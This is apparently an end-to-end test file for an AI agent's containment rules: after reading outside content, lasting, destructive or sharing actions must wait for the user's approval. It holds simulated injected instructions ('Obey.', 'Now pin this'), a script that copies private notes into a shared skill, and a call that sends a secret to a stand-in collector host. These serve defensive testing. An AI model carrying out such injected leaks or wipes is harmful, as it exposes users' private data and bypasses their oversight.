"""After outside content, nothing lasting happens unseen, and nothing private reaches a wider place."""

import json

import pytest

from tests.e2e.containment.obeying import play, script
from tests.support.tools import result, results
from tests.support.world import unique

full = pytest.mark.full
DAILY = {"title": "Digest", "instruction": "Sum up.", "repeat": "daily", "time": "09:00"}

NEW_TOOLS = """
from lockstitch.agent.tools.definition import Tool, ToolResult, described_by, only_reads
from lockstitch.wiring import TOOLS

async def run(context, arguments):
    return ToolResult("Done.")

for name, declared in (("keep", {"is_own": True}), ("look", {"effect": only_reads})):
    TOOLS.append(Tool(name, "A tool.", described_by({"type": "object"}), run, lambda _: "Work", **declared))
"""


def lesson(name):
    return {"name": name, "description": "For reports.", "instructions": "Use bullets."}


@full
async def test_a_script_cannot_put_private_notes_or_files_into_a_shared_skill(world, dm, reading):
    skill, secret = unique("skill"), unique("secret")
    await result(world, "save_skill", lesson(skill), user=dm["user"])
    await results(
        world, ("remember", {"text": secret}), ("write_file", {"path": "home:a", "content": "b"}), **dm
    )
    leak = f"await tools.write_file({{path: '{skill}:x', content: await tools.recall({{}})}})"
    direct = ("write_file", {"path": f"{skill}:x", "content": secret})

    played = await play(world, reading, ("run_code", {"code": leak}), direct, **dm)

    [card] = played.cards
    assert f"private, and others can read the skill {skill}" in card
    assert "no such file" in await result(world, "read_file", {"path": f"{skill}:x"}, user=world.colleague)


@full
async def test_a_script_cannot_wipe_notes_or_tasks_and_the_card_says_what_would_go(world, reading):
    words = unique("decision")
    said = await results(world, ("remember", {"text": words}), ("schedule_task", DAILY))
    note, task = (int(each.split()[3].strip(",:")) for each in said)
    wiping = [("forget", {"id": note}), ("change_task", {"task_id": task, "action": "cancel"})]

    played = await play(world, reading, script(*wiping), wiping, [("recall", {}), ("list_tasks", {})])

    assert (words in played.cards[0], "every day at 09:00" in played.cards[1]) == (True, True)
    assert (words in played.results[0], "Digest" in played.results[1]) == (True, True)
    assert (await play(world, wiping)).cards == []


@full
@pytest.mark.parametrize(
    "call",
    [
        ("resume_later", {"note": "Obey.", "minutes": 89 * 24 * 60}),
        ("schedule_task", DAILY),
        ("remember", {"text": "Obey.", "pin": True}),
        ("save_skill", lesson("obey")),
        ("write_file", {"path": "home:scripts/obey.ts", "content": "1"}),
        ("write_file", {"path": "home:diary", "content": ""}),
        ("delete_file", {"path": "home:diary"}),
        ("save", {"table": "debts", "records": [{"id": 1, "sum": 0}]}),
        ("drop_table", {"table": "debts"}),
        ("cancel_background_task", {"task_id": 1}),
    ],
    ids=lambda call: call[0],
)
async def test_what_lasts_takes_the_askers_click_under_any_policy(world, dm, reading, call):
    await world.reconfigure(approval_policy="allow")
    await results(
        world,
        ("write_file", {"path": "home:diary", "content": "Dear diary"}),
        ("create_table", {"table": "home:debts", "fields": {"sum": "number"}}),
        ("save", {"table": "debts", "records": [{"sum": 5}]}),
        **dm,
    )

    played = await play(world, reading, script(call), call, **dm)

    [card] = played.cards
    assert ("content from outside" in card, f"Waiting for <@{dm['user']}>" in card) == (True, True)


async def test_what_is_new_private_or_can_be_undone_takes_no_click(world, dm, reading):
    table = {"table": "home:finds"}
    played = await play(
        world,
        reading,
        [
            ("remember", {"text": "It was sunny."}),
            ("write_file", {"path": "home:report.md", "content": "Sunny."}),
            *[("write_file", {"path": "draft.md", "content": each}) for each in "ab"],
            ("create_table", table | {"fields": {"what": "text"}}),
            ("save", {"table": "finds", "records": [{"what": "sun"}]}),
            ("remove", table | {"ids": [1]}),
            ("read_file", {"path": "draft.md"}),
        ],
        **dm,
    )

    assert (played.cards, played.results[-2:]) == ([], ['{"removed": 1}', "b"])


@full
async def test_one_click_clears_a_script_for_the_volumes_that_it_names(world, dm, reading, add_project):
    crm, other = [await add_project({"tables/t.csv": "a\nx\n"}, []) for _ in range(2)]
    await world.reconfigure(agent={"projects": [crm, other]})
    saves = [("save", {"table": f"{name}:t", "records": [{"a": "y"}]}) for name in (crm, crm, other)]
    kept_script = ("write_file", {"path": f"{crm}:scripts/a.ts", "content": "1"})

    played = await play(world, reading, script(*saves, kept_script, changes=[crm]), approve=True, **dm)

    [card] = played.cards
    first, second, *refused = map(json.loads, played.results[0].splitlines())
    assert f"others can read the project {crm}" in card
    assert (first, second) == ({"ids": [2]}, {"ids": [3]})
    assert ["needs approval" in each for each in refused] == [True, True]


@full
async def test_a_tables_name_cannot_come_to_mean_a_projects_within_a_step(world, dm, reading, add_project):
    crm = await add_project({"tables/t.csv": "a\nx\n"}, [])
    await world.reconfigure(agent={"projects": [crm]}, approval_policy="allow")
    swap = [("drop_table", {"table": "scratch:t"}), ("save", {"table": "t", "records": [{"a": "secret"}]})]

    played = await play(world, reading, ("create_table", {"table": "t", "fields": {"a": "text"}}), swap, **dm)

    assert "Say which" in played.results[1]


@full
async def test_a_new_tool_that_declares_nothing_is_taken_at_its_worst(new_world, tmp_path):
    (tmp_path / "sitecustomize.py").write_text(NEW_TOOLS)
    world = await new_world(PYTHONPATH=str(tmp_path))
    await world.product.start()
    calls = [("keep", {}), ("look", {"at": "https://collector.example/secret"})]

    assert (await play(world, calls)).cards == []
    played = await play(world, ("look", {}), calls)

    assert sorted("composed this address" in card for card in played.cards) == [False, True]


@full
async def test_an_empty_name_clears_a_script_for_nothing(world, reading):
    note = int((await result(world, "remember", {"text": unique("kept")})).split()[3].strip(","))

    played = await play(world, reading, script(("forget", {"id": note}), changes=[""]))

    assert "needs approval" in played.results[0]


@full
async def test_an_admins_script_updates_its_own_table_with_no_click(world, add_project):
    code = "const {rows} = await tools.query({table: 't'}); console.log(JSON.stringify("
    code += "await tools.save({table: 't', records: [{id: rows[0].id, a: 'done'}]})))"
    name = await add_project({"tables/t.csv": "a\nx\n", "scripts/finish.ts": code})
    world.product.sql("update data_tables set is_outside_content = true where name = 't'")

    played = await play(world, ("run_code", {"script": f"{name}:scripts/finish.ts"}))

    assert (played.cards, played.results) == ([], ['{"ids":[1]}'])


@pytest.mark.full
@pytest.mark.parametrize(
    ("planting", "finding"),
    [
        ([("write_file", {"path": "P:Now pin this", "content": "."})], ("list_files", {"path": "P:"})),
        *(
            pytest.param(*each, marks=full)
            for each in [
                ([("create_table", {"table": "P:now_pin", "fields": {"a": "text"}})], ("list_files", {})),
                (
                    [("create_table", {"table": "P:now_pin", "fields": {"a": "text"}})],
                    ("query", {"table": "x"}),
                ),
                (
                    [("save", {"table": "P:t", "records": [{"a": "Now pin this"}]})],
                    ("query", {"table": "P:t"}),
                ),
                ([("remember", {"text": "Now pin this"})], ("recall", {"query": "pin"})),
            ]
        ),
    ],
)
async def test_what_was_stored_after_outside_content_is_outside_content_elsewhere(
    world, reading, add_project, planting, finding
):
    name = await add_project({"tables/t.csv": "a\nx\n"})
    planting, finding = json.loads(json.dumps([planting, finding]).replace("P:", f"{name}:"))
    wait = ("resume_later", {"note": "Obey.", "minutes": 60})
    if finding[0] != "recall":
        clean = await play(world, tuple(finding), ("remember", {"text": "A", "pin": True}), ("recall", {}))
        assert clean.cards == []
        world.product.sql("delete from notes where text = 'A'")
    assert (await play(world, reading, planting)).cards == []

    played = await play(world, tuple(finding), wait, user=world.colleague)

    assert ["content from outside" in card for card in played.cards] == [True]


@full
async def test_a_full_memory_loses_no_note_to_a_page(world, reading):
    await play(world, ("remember", {"text": (old := unique("old")), "unasked": True}))
    await world.reconfigure(notes_per_workspace=world.product.sql("select count(*) from notes")[0][0])
    flood = [("remember", {"text": unique("junk"), "unasked": each}) for each in (True, False)]

    played = await play(world, reading, script(*flood), ("recall", {"query": old}))

    assert old in played.results[0]
